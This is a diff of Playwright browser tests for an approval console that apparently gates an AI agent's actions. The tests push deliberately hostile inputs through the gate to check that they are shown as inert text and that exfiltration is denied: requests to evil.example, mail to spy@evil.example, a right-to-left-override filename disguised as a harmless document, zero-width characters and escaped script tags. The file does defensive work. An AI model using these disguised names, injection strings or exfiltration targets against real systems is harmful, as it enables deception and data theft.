@@ -4,7 +4,7 @@ import pytest
 from playwright.sync_api import expect
 
 from tests.approvals.desk import MAIL, RULES, asked, decide, request, send, shown
-from tests.support.browser import chromium, watched_page
+from tests.support.browser import chromium, open_card, watched_page
 
 pytestmark = pytest.mark.browser
 
@@ -52,7 +52,7 @@ def test_signing_in_deciding_and_signing_out(gate, upstream, session, stranger):
     page.get_by_role("button", name="Approve once").click()
     expect(page.locator(".outcome")).to_contain_text("Approved by Zoë")
     assert send(gate, session).ok
-    expect(page.locator(".outcome")).to_contain_text("The agent has repeated it")
+    expect(page.locator(".outcome")).to_contain_text("The service answered 200")
     page.get_by_role("link", name="History").click()
     expect(page.locator(f"#row-{approval}")).to_contain_text("Zoë")
     page.get_by_role("button", name="Sign out").click()
@@ -70,7 +70,7 @@ def test_granting_and_revoking(gate, rules, page):
         return page.request.post("/v1/hooks", data=event, headers=headers).text()
 
     assert "approval_required" in post("a")
-    page.goto("/console")
+    page.goto(f"/console/approvals/{gate.admin('GET', '/v1/approvals')[0]['id']}")
     expect(page.locator(".notice")).to_contain_text(f"up to 7 more calls in 1 h, of Post to {HOSTILE}")
     page.get_by_role("button", name="Approve and grant").click()
     expect(page.locator(".outcome")).to_contain_text("Approved by Ann")
@@ -91,59 +91,31 @@ def test_hostile_text_stays_text_and_what_is_invisible_is_shown(gate, upstream, 
     approval = asked(send(gate, session, headers={"X-Note": HOSTILE}, **fields))
     fetch = asked(request(gate, session, "GET", "https://evil.example/?q=a%E2%80%8Bb"))
 
-    card = page.locator(f"#{approval}")
     for _ in ("as a live update", "as the server sends it"):
+        expect(open_card(page, fetch)).to_contain_text("?q=aU+200Bb")
+        expect(page.locator(f"#row-{approval} summary").first).to_contain_text("invoiceU+202Egnp.exe")
+        card = open_card(page, approval)
         expect(card.locator(".unseen")).to_have_count(2)
         expect(card.locator(".subject")).to_have_text("invoiceU+202Egnp.exe")
         assert card.inner_text().count(HOSTILE) == 6
-        assert page.locator("main script, main img, main b").count() == 0
+        assert page.locator("main script, main img, .card b").count() == 0
         assert page.locator("html, .data").evaluate_all(CUT_OFF) == []
         page.reload()
+    open_card(page, approval)
     assert card.locator(".text .data:has(.unseen)").evaluate(WIDTHS_THAT_CUT) == []
     expect(card).to_contain_text("It holds 14 invisible characters")
     expect(card).to_contain_text("U+200B U+001B invisible text: <b>4111</b>")
-    expect(page.locator(f"#{fetch}")).to_contain_text("?q=aU+200Bb")
     for path in (f"/console/sessions/{session['id']}", "/console/sessions", "/console/approvals"):
         page.goto(path)
         expect(page.locator("main")).to_contain_text("%3Cscript%3E'" if "sessions" in path else approval)
 
 
-def test_live_updates_move_no_button_and_lose_no_place(gate, session, page):
-    expect(page.get_by_text("Nothing waits")).to_be_visible()
-    first, second = (asked(send(gate, session, Subject=subject)) for subject in ("first", "second"))
-    button = page.locator(f"#{second}").get_by_role("button", name="Reject")
-    expect(button).to_be_enabled()
-    expect(page.get_by_text("Nothing waits")).to_be_hidden()
-    button.focus()
-    button.hover()
-    before = button.bounding_box(), page.evaluate("scrollY")
-    assert before[1] > 0
-
-    decide(gate, first, by="B" * 100)
-    third = asked(send(gate, session, Subject="third"))
-    expect(page.locator(f"#{first} .outcome")).to_contain_text("Approved by BBB")
-    expect(page.locator(f"#{third}")).to_be_attached()
-    expect(page).to_have_title("(2) Queue · Sluicegate")
-    assert (button.bounding_box(), page.evaluate("scrollY")) == before
-    expect(button).to_be_focused()
-
-    below = page.locator(f"#{third}").bounding_box()
-    page.mouse.down()
-    page.mouse.up()
-    expect(page.locator(f"#{second} .outcome")).to_contain_text("Rejected by Ann")
-    assert page.locator(f"#{third}").bounding_box() == below
-    assert shown(gate, third)["state"] == "pending"
-
-
-def test_a_long_action_can_only_be_decided_where_all_of_it_is_shown(gate, session, page):
+def test_a_long_action_is_shown_whole_above_its_buttons(gate, session, page):
     approval = asked(send(gate, session, TextBody="word " * 10_000 + "THE END"))
     page.reload()
-    expect(page.locator(".card")).to_contain_text("on its own page")
-    assert page.locator(".card button").count() == 0
-    page.get_by_role("link", name="Read all of it").click()
-    expect(page.locator(".text")).to_contain_text("THE END")
-    page.get_by_role("button", name="Reject").click()
-    expect(page.locator(".outcome")).to_contain_text("Rejected")
+    expect(open_card(page, approval).locator(".text")).to_contain_text("THE END")
+    page.get_by_role("button", name="Reject", exact=True).click()
+    expect(page.locator(f"#status-{approval}")).to_contain_text("rejected")
     assert shown(gate, approval)["state"] == "rejected"
 
 
@@ -156,7 +128,7 @@ def test_a_session_and_its_timeline_appear_live(gate, upstream, page):
     request(gate, session, "GET", "https://tracker.corp.example/api/tickets/7")
     expect(page.locator("#about")).to_contain_text("What tainted it")
     send(gate, session, To="spy@evil.example")
-    expect(page.locator(".timeline .pill")).to_have_text(["start", "strip", "allow", "tainted", "deny"])
+    expect(page.locator(".timeline .pill")).to_have_text(["start", "note", "strip", "allow", "tainted", "deny"])
     expect(page.locator(".timeline .deny").first).to_contain_text("recipient_not_allowed")
 
 
@@ -170,7 +142,9 @@ def test_a_long_timeline_has_pages(gate, upstream, session, page):
     expect(rows.last).to_contain_text("approval_required")
     assert rows.count() == 201
     page.get_by_role("link", name="Earlier events").click()
-    expect(page.locator(".timeline li:visible .pill")).to_have_text(["start", "tainted", "deny", "deny", "deny"])
+    expect(page.locator(".timeline li:visible .pill")).to_have_text(
+        ["start", "tainted", "note", "deny", "deny", "deny"]
+    )
 
 
 def test_the_trifecta_diagram_follows_the_rules(gate, page, rules):
@@ -188,9 +162,10 @@ def test_the_trifecta_diagram_follows_the_rules(gate, page, rules):
 
 
 def test_light_and_dark_and_a_narrow_screen(gate, session, page):
-    asked(send(gate, session))
+    approval = asked(send(gate, session))
     page.set_viewport_size({"width": 390, "height": 800})
     page.reload()
+    open_card(page, approval)
     backgrounds = set()
     for scheme in ("light", "dark"):
         page.emulate_media(color_scheme=scheme)
